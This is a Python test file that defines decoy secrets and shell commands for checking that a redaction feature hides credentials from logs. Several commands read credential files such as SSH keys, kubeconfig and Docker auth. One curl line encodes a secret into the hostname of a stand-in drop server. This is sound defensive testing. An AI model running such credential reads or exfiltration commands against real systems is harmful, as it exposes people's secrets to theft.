"""The decoys that redaction was written against. CI runs them."""

import base64
import json
import shlex
from urllib.parse import quote

from tests.leaks.harness import Decoy, private_key, token
from tests.scenarios.scenario import read, write

COMMIT = "9fceb02d0ae598e95dc970b74767f19372d61af8"
UUID = "3f2b8c1e-7a4d-4e9b-b6c2-5d8e1f0a9c37"


def b64(text):
    return base64.b64encode(text.encode()).decode()


def in_file(
    name, path, template, secret=None, *, command="echo {value} {value}x >/dev/null; cat {path}", **more
):
    """The value shows with nothing to give it away, before the file is opened."""
    secret = secret or token(name)
    commands = [command.format(value=shlex.quote(secret), path=path)]
    files = {path: template.replace("VALUE", secret)}
    return Decoy(name, [secret], commands, files=files, **{"importable": False, **more})


def shown(name, command, path="", **more):
    secret = token(name)
    path = path or f"{name.replace(' ', '-')}/.env"
    commands = [command.replace("FILE", path).replace("VALUE", secret)]
    files = {path: f"ACME={secret}\n"}
    return Decoy(
        name, [secret, b64(secret), secret.encode().hex()], commands, files=files, importable=False, **more
    )


def key(name, command, **more):
    text, lines = private_key(name)
    path = f"{name.replace(' ', '-')}/key.pem"
    return Decoy(name, lines, [command.replace("FILE", path)], files={path: text}, **more)


def made(name, command, **more):
    """No file holds the value before the run. `MAKE` prints it."""
    secret = token(name)
    make = f"printf %s {' '.join(secret)}"
    commands = [part.replace("MAKE", make).replace("VALUE", secret) for part in command.split("\n")]
    return Decoy(name, [secret], commands, **{"importable": False, **more})


KUBE_KEY, KUBE_LINES = private_key("kubeconfig")
SSH_KEY, SSH_LINES = private_key("ssh", "OPENSSH PRIVATE KEY", 70)
ACCOUNT_KEY, ACCOUNT_LINES = private_key("account", "PRIVATE KEY")
AWKWARD = token("awkward", 12) + '/"+ &\\é' + token("awkward too", 12)
X = {
    name: token(name)
    for name in ("query", "folder", "policy", "label", "prose", "env", "url", "host", "basic")
}

DECOYS = [
    in_file("dotenv", "a/.env", "export DB_PW='VALUE' # live\r\n"),
    in_file("punctuation", "b/.env.local", "MAIL_PASSWORD=VALUE\n", "ab3&Xy#k;$Rest(9"),
    in_file("word", "c/.env", "DB_PASSWORD=VALUE\n", "swordfishtaco", command="echo {value}"),
    in_file("phrase", "d/.env", "KEY_PASSPHRASE=VALUE\n", "correct horse battery staple"),
    in_file("ini", "~/.pypirc", "[pypi]\nusername = me\npassword = VALUE\n"),
    in_file("json", "credentials.json", '{"a":{"user":"me","stripe":"VALUE"}}'),
    in_file("yaml", "secrets.yaml", "db:\n  keys:\n    - VALUE\n"),
    in_file("toml", "secrets.toml", '[db]\npassword = "VALUE"\n', "tr0ub4dor&3"),
    in_file(
        "xml", "~/.m2/settings.xml", "<server><id>a</id><password>VALUE</password></server>", "Winter2031!"
    ),
    in_file("netrc", "e/.netrc", "machine a.test\n login me\n password VALUE\n", "marmalade7"),
    in_file("pgpass", "~/.pgpass", "db.test:5432:shop:me:VALUE\n", "pelican-99x"),
    in_file("csv", "me_accessKeys.csv", "\ufeffAccess key ID,Secret access key\r\nme,VALUE\r\n"),
    in_file("git credentials", "~/.git-credentials", "https://me:VALUE@git.test\n"),
    in_file("bare", "~/.vault-token", "VALUE"),
    in_file("declared", "ledger.tsv", "owner\tcode\nme\tVALUE\n", policy='secrets = ["*.{tsv,dat}"]'),
    in_file("outside", "../../outside/.env", "ACME=VALUE\n"),
    Decoy(
        "settings",
        [token("settings")],
        ["cat f/.env", f"mkdir {UUID}; touch shop2024.py test_login_2fa.py"],
        files={
            "f/.env": f"PORT=8080\nDEBUG=true\nDB_HOST=db1.shop.test\nDB_USER=shopadmin\nREGION=us-east-1\n"
            f"MODEL=gpt-4o-mini\nAPP=shop2024\nGIT_SHA={COMMIT}\nTENANT={UUID}\nPGPASSWORD=postgres\n"
            f"SECRET_KEY_BASE={token('settings')}\n"
        },
        readable=[
            "PORT=8080",
            "DEBUG=true",
            "=db1.shop.test",
            "=shopadmin",
            "=us-east-1",
            "=gpt-4o-mini",
            "shop2024.py",
            COMMIT,
            f"mkdir {UUID}",
            "test_login_2fa.py",
        ],
    ),
    shown("cut", "cut -c10-29 FILE; head -c 24 FILE"),
    shown("base64", "base64 FILE; cut -d= -f2 FILE | tr -d '\\n' | base64"),
    shown("hexadecimal", "od -An -tx1 -w99 FILE | tr -d ' '"),
    shown("deleted at once", "cat FILE; rm FILE"),
    shown("mark", "cat /dev/null/agentscope/mark/VALUE"),
    shown(
        "program",
        "mkdir VALUE && cd VALUE && cp /bin/true ./VALUE && ./VALUE && ln -s VALUE l && mv l l-VALUE",
    ),
    shown("kept variable", "PIP_INDEX_URL=http://pypi.example/VALUE/simple /bin/true"),
    shown("host", "curl -s http://VALUE.drop.example/"),
    shown("socket", """python -Sc 'import socket; socket.socket(socket.AF_UNIX).bind("VALUE")'"""),
    Decoy(
        "escaped",
        [AWKWARD, quote(AWKWARD, safe=""), AWKWARD[-12:]],
        [f"echo {quote(AWKWARD, safe='')} {shlex.quote(json.dumps(AWKWARD))}"],
        files={"g/secrets.json": json.dumps({"password": AWKWARD})},
        importable=False,
    ),
    Decoy(
        "docker",
        [X["basic"], b64(f"me:{X['basic']}")],
        [f"echo {X['basic']}; cat ~/.docker/config.json"],
        files={"~/.docker/config.json": json.dumps({"auths": {"r.test": {"auth": b64(f"me:{X['basic']}")}}})},
        importable=False,
    ),
    key(
        "key in a diff",
        "cd key-in-a-diff; rm key.pem; git diff",
        setup="(cd key-in-a-diff; git init -q; git add .)",
    ),
    key("key by grep", "grep -rn '' FILE /dev/null"),
    key("key's tail", 'tail -n 4 "FILE"'),
    key("key's middle", 'sed -n 3,5p "FILE"'),
    key("key on one line", "echo $(cat FILE)"),
    Decoy("ssh key", SSH_LINES, ["cat -n ~/.ssh/work"], files={"~/.ssh/work": SSH_KEY}),
    Decoy(
        "service account",
        ACCOUNT_LINES,
        [read("service-account.json")],
        files={"service-account.json": json.dumps({"private_key": ACCOUNT_KEY})},
    ),
    Decoy(
        "kubeconfig",
        [b64(KUBE_KEY)[60:-60]],
        ["cat ~/.kube/config"],
        files={"~/.kube/config": f"users:\n- name: me\n  user:\n    client-key-data: {b64(KUBE_KEY)}\n"},
    ),
    made("created", "mkdir h; echo ACME=$(MAKE) > h/.env\necho VALUE"),
    made(
        "typed before it is saved",
        "/bin/echo VALUE; touch VALUE; sleep 0.3\nmkdir i; MAKE > i/t; mv i/t i/.env",
    ),
    made("exported", "ACME_TOKEN=$(MAKE) /bin/true\n/bin/echo VALUE"),
    made("named later", "/bin/echo VALUE\necho ACME_TOKEN=VALUE", importable=True),
    made("read alone", "mkdir j; echo ACME=$(MAKE) > j/.env\ncat j/.env\necho VALUE", importable=True),
    made("made, read and deleted", "echo ACME=$(MAKE) > .env.x; cat .env.x; rm .env.x", importable=True),
    made("typed and deleted", "echo 'ACME=VALUE' > .env.y; rm .env.y", importable=True),
    Decoy("written", [token("written")], [write("k/.env", f"A=1\nACME={token('written')}\n")]),
    Decoy(
        "variables",
        [X["env"], X["url"]],
        ['/bin/echo "$OPENAI_API_KEY_2" "${DATABASE_URL:14:32}"'],
        environment={"OPENAI_API_KEY_2": X["env"], "DATABASE_URL": f"postgres://me:{X['url']}@db.test/shop"},
        importable=False,
    ),
    Decoy("query in a name", [X["query"]], [f"touch 'f.zip?access_token={X['query']}'; cat f.zip*"]),
    Decoy("folder", [X["folder"]], [f"mkdir ghp_{X['folder']}; cd ghp_*; /bin/echo a > a; cat b"]),
    Decoy("url for a path", [X["host"]], [f"cat https://me:{X['host']}@git.test/a"]),
    Decoy("policy", [X["policy"]], policy=f'registries = ["https://u:{X["policy"]}@host.test/simple"]'),
    Decoy("label", [X["label"]], options=["--label", f"api_key={X['label']}"]),
    Decoy(
        "prompt", [X["prose"]], prompt=f"The database password is {X['prose']}.", says=f"I used {X['prose']}."
    ),
    Decoy("another issuer", [token("linear", 40)], [f"/bin/echo lin_{'api'}_{token('linear', 40)}"]),
]
